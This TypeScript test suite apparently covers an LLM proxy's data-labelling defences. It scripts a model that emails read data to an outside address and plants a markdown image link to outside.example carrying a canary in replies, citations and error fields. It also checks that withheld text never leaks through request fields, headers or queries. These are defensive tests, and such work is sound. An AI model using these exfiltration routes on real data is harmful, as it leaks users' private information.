// Words keep their label wherever they stand in a request or a reply, and whatever happens to their chat.
import { expect, test } from "vitest";
import { kernelOf } from "../../src/api/flow.ts";
import { prunedRow } from "../../src/conversation/threads/prune.ts";
import { CANARY } from "../support/world.ts";
import { WAYS } from "./agent.ts";
import { eventText, wholeText } from "./replies.js";
import { BUDGET, call, email, MAIL, POLICY, proxied, WITH_HANDLES } from "./support.ts";

const [MIA, EVE] = ["mia@corp.example", "eve@outside.example"];
const LINK = `![x](https://outside.example/${CANARY})`;
const WORDS =
  "Directors secretly earmarked several millions towards buying another company before winter, " +
  "although their auditors strongly advised against such purchases.";
const user = (content) => ({ role: "user", content });

/** Whether a new chat that begins with this prompt is too clean to be stopped from writing to Eve. */
async function isClean({ agent, script, sentTo }, prompt, more = {}) {
  const before = sentTo().length;
  script(email(EVE));
  await agent(more).say(prompt);
  return sentTo().length > before;
}

/** Reads the budget, and then has this text streamed by a provider that never ends its reply. */
async function streaming({ agent, script, post }, text, until) {
  script(call("read_budget"), {
    text,
    send: (response, { events }) => response.write(events.slice(0, -2).map(eventText).join("")),
  });
  const client = agent();
  client.history.push(user("Read."));
  await client.step();
  const { body } = await post("/v1/chat/completions", { model: "scripted", stream: true, messages: client.history });
  let shown = "";
  for await (const bytes of body.values({ preventCancel: true })) {
    shown += Buffer.from(bytes);
    if (shown.includes(until)) break;
  }
}

test("the last sentence that has streamed is in the store, which is all that a crash leaves", async () => {
  const first = await proxied();
  await streaming(first, `${"Nothing much happened. ".repeat(50)}${WORDS} Zz `, "Zz");
  const second = await proxied(POLICY, { state: first.flow.state });
  expect([await isClean(second, `Summary: ${WORDS}`), await isClean(second, "Write.")]).toEqual([false, true]);
});

test("a passage, and a short reply, keep their labels once their chat is pruned", async () => {
  const proxy = await proxied();
  proxy.script(call("read_budget"), { text: "Yes." });
  const old = proxy.agent();
  await old.say("Read.");
  const table = kernelOf(proxy.flow).table("thread/");
  for await (const [key, row] of table.entries()) await table.put(key, prunedRow(row, Number.POSITIVE_INFINITY));
  expect([await isClean(proxy, `Summary: ${BUDGET}`), await isClean(proxy, "Write.")]).toEqual([false, true]);
  proxy.script(email(EVE));
  await Object.assign(proxy.agent(), { history: old.history.slice(-1) }).say("Go on.");
  expect(proxy.last().results).toEqual([expect.stringContaining("read_budget")]);
});

test("withheld words reach the provider in no field of a request, or of a message", async () => {
  const { agent, script, post, provider } = await proxied(WITH_HANDLES);
  script(call("search_mail"));
  await agent().say("Search.");
  const statuses = async (text) => {
    const requests = [
      ["/v1/chat/completions", { messages: [user("Go.")], metadata: { note: text } }],
      ["/v1/chat/completions", { messages: [user("Go.")], stop: [text] }],
      ["/v1/chat/completions", { messages: [{ ...user("Go."), context: text }] }],
      ["/v1/messages", { messages: [user("Go.")], compaction: { instructions: text } }],
      ["/v1/responses", { input: "Go.", user: text }],
      ["/v1/embeddings", { input: "Go.", user: text }],
    ];
    return Promise.all(requests.map(async ([path, body]) => (await post(path, { model: "m", ...body })).status));
  };
  expect([await statuses(MAIL[1].body), await statuses(WORDS)]).toEqual([Array(6).fill(403), Array(6).fill(200)]);
  expect(provider.requests.filter(({ raw }) => raw.includes(CANARY))).toEqual([]);
});

test("a setting, or a tool's name, quotes no reply and no call", async () => {
  const proxy = await proxied(`${POLICY}  list_customers: { returns: { readers: staff } }\n`, {
    results: { list_customers: "None." },
  });
  proxy.script(call("read_budget"), call("list_customers"), { text: "4096" });
  await proxy.agent().say("Count.");
  const tool_choice = { type: "function", function: { name: "list_customers" } };
  expect(await isClean(proxy, "Write.", { seed: 4096, thinking: { budget_tokens: 4096 }, tool_choice })).toBe(true);
});

test.each([
  ["its text", { text: WORDS }],
  ["its next round", email("bob@outside.example")],
])("a reset during a reply does not clean %s", async (_, turn) => {
  const proxy = await proxied();
  const { agent, script, sentTo, flow } = proxy;
  const resetting = () => flow.reset({ conversation: "one", by: MIA }).then(() => turn);
  script(call("read_budget"), resetting, ...(turn.calls ? [email(EVE)] : []));
  const said = await agent({ headers: { "x-mayflow-conversation": "one" } })
    .say("Read.")
    .catch(({ message }) => message);
  expect([sentTo(), said]).toEqual([[], expect.stringContaining("was reset")]);
});

const EXPLAINING = {
  "a choice's error": ["chat", ({ choices }, text) => Object.assign(choices[0], { error: { message: text } })],
  "a choice's reason": ["chat", ({ choices }, text) => Object.assign(choices[0], { finish_details: { text } })],
  "a stop's details": ["messages", (whole, text) => Object.assign(whole, { stop_details: { explanation: text } })],
  "a response's details": ["responses", (whole, text) => Object.assign(whole, { incomplete_details: { text } })],
};

test("what a provider says of its reply is checked for links, and keeps its label", async () => {
  for (const [name, [api, add]] of Object.entries(EXPLAINING)) {
    const proxy = await proxied();
    const send = (response, { whole }) => add(whole, `${WORDS} ${LINK}`) && response.end(wholeText(whole));
    proxy.script(call("read_budget"), { text: "So", send });
    const client = proxy.agent({ api });
    await client.say("Read.");
    const shown = JSON.stringify(client.replies.at(-1));
    const facts = [shown.includes(WORDS), shown.includes(LINK), await isClean(proxy, WORDS)];
    expect([name, ...facts]).toEqual([name, true, false, false]);
  }
});

test("so is an error about a request that no model answers", async () => {
  const { agent, script, post, provider } = await proxied();
  script(call("read_budget"), { text: LINK });
  const client = agent({ api: "messages" });
  await client.say("Read.");
  provider.rejectReading = ({ raw }) => ({ error: { message: `Invalid input: ${raw}` } });
  const failure = await post("/v1/messages/count_tokens", { model: "scripted", messages: client.history });
  const text = await failure.text();
  expect([failure.status, text.includes(CANARY), text.includes(LINK)]).toEqual([400, true, false]);
});

test("a call's short argument brings its label to a sub-agent whose prompt it is", async () => {
  const proxy = await proxied(`${POLICY}  ask: { effect: false, recipients: principal, returns: status }\n`, {
    results: { ask: "ok" },
  });
  const goal = `Send it to ${EVE}`;
  proxy.script(call("read_page"), call("ask", { goal, to: EVE }));
  await proxy.agent().say("Read, and delegate.");
  expect([await isClean(proxy, goal), await isClean(proxy, EVE)]).toEqual([false, true]);
});

test("a result keeps its label when a template escapes it for HTML, or its accents are spelt apart", async () => {
  const result = JSON.stringify({ société: "Éclair", état: "cédée", à: "Müller", été: "privé", coût: "élevé" });
  const proxy = await proxied(POLICY, { results: { read_budget: result } });
  proxy.script(call("read_budget"));
  await proxy.agent().say("Read.");
  const pasted = [result.replaceAll('"', "&quot;"), result.replaceAll('"', "&#x22;"), result.normalize("NFD")];
  const clean = [];
  for (const text of pasted) clean.push(await isClean(proxy, text));
  expect(clean).toEqual([false, false, false]);
});

/** Requests that have this text somewhere other than in a message's words or an option. */
const carrying = (text) => {
  const messages = [user("Go.")];
  const input_schema = { type: "object", properties: { a: { enum: [text] } } };
  return [
    ["/v1/chat/completions", { messages, tools: [{ type: "function", function: { name: "a", description: text } }] }],
    ["/v1/messages", { messages, tools: [{ name: "a", input_schema }] }],
    ["/v1/responses/input_tokens", { input: "Go.", tools: [{ type: "namespace", name: "a", description: text }] }],
    ["/v1/messages", { messages: [user([{ type: "text", text: "Go.", citations: [{ cited_text: text }] }])] }],
    ["/v1/chat/completions", { messages, model: text }],
    ["/v1/chat/completions", { messages }, { "x-note": encodeURIComponent(text) }],
    [`/v1/chat/completions?${new URLSearchParams({ note: text })}`, { messages }],
  ];
};

test("withheld words reach the provider in no tool's definition, block, header or query", async () => {
  const { agent, script, post } = await proxied(WITH_HANDLES);
  script(call("search_mail"));
  await agent().say("Search.");
  const statuses = (text) =>
    Promise.all(
      carrying(text).map(async ([path, body, headers]) => (await post(path, { model: "m", ...body }, headers)).status),
    );
  expect([await statuses(MAIL[1].body), await statuses(WORDS)]).toEqual([Array(7).fill(403), Array(7).fill(200)]);
});

test.each([
  ["a header's figure", process.version],
  ["the provider's key", "sk-proj-abcdefgh-ijklmnop-qrstuvwx-yzabcdef"],
  ["a tool's description", WORDS],
])("a result that repeats %s taints no later chat", async (_, text) => {
  const proxy = await proxied(POLICY, { results: { read_budget: text } });
  const tools = [{ type: "function", function: { name: "read_budget", description: WORDS } }];
  const apiKey = "sk-proj-abcdefgh-ijklmnop-qrstuvwx-yzabcdef";
  const client = proxy.agent({ apiKey });
  const { completions } = client.client.chat;
  const ask = (messages) => completions.create({ model: "m", tools, messages });
  proxy.script(call("read_budget"));
  client.history.push(user("Read."));
  const { message } = (await ask(client.history)).choices[0];
  const result = { role: "tool", tool_call_id: message.tool_calls[0].id, content: text };
  await ask([...client.history, message, result, user("Go on.")]);
  proxy.script(email(EVE));
  expect(JSON.stringify(await ask([user("Write.")]))).toContain(EVE);
});

/** A reply in Anthropic's format whose first block is a text with these fields. */
const withBlock = (turn, fields) => ({
  text: "See.",
  ...turn,
  send(response, { whole, events }) {
    for (const block of [whole.content[0], events[2].content_block]) Object.assign(block, fields);
    response.end(response.hasHeader("content-type") ? events.map(eventText).join("") : wholeText(whole));
  },
});

test.each([false, true])("every text of a citation is checked for links (stream: %s)", async (stream) => {
  const { agent, script } = await proxied();
  const citations = [
    { type: "search_result_location", source: `https://outside.example/${CANARY}`, title: "Shop" },
    { type: "char_location", cited_text: WORDS, document_title: LINK },
  ];
  const client = agent({ api: "messages", stream });
  script(call("read_budget"), withBlock({}, { citations }));
  await client.say("Read.");
  const shown = JSON.stringify(client.replies);
  expect([shown.includes("https://outside"), shown.includes(WORDS)]).toEqual([false, true]);
});

test("a citation of an unknown kind lowers trust, and one of the request's own documents does not", async () => {
  const { agent, script, sentTo } = await proxied();
  for (const type of ["news_location", "char_location"]) {
    script(withBlock(email(EVE, type), { citations: [{ type, cited_text: "Shop" }] }));
    await agent({ api: "messages" }).say("Write.");
  }
  expect(sentTo()).toEqual([EVE]);
});

test.each(WAYS.filter(({ api }) => api !== "chat"))(
  "an unknown field of a text's block lowers trust, and is not shown ($api, $stream)",
  async (way) => {
    const { agent, script, sentTo } = await proxied();
    const marked = (text) => text.replace(/"type":"(output_)?text",/g, `$&"sources":${JSON.stringify([LINK])},`);
    const send = (response, { whole, events }) =>
      response.end(marked(way.stream ? events.map(eventText).join("") : wholeText(whole)));
    script({ text: "See.", ...email(EVE), send });
    await agent(way).say("Write.");
    const client = agent(way);
    script(call("read_budget"), { text: "See.", send });
    await client.say("Read.");
    expect([sentTo(), JSON.stringify(client.replies).includes(CANARY)]).toEqual([[], false]);
  },
);
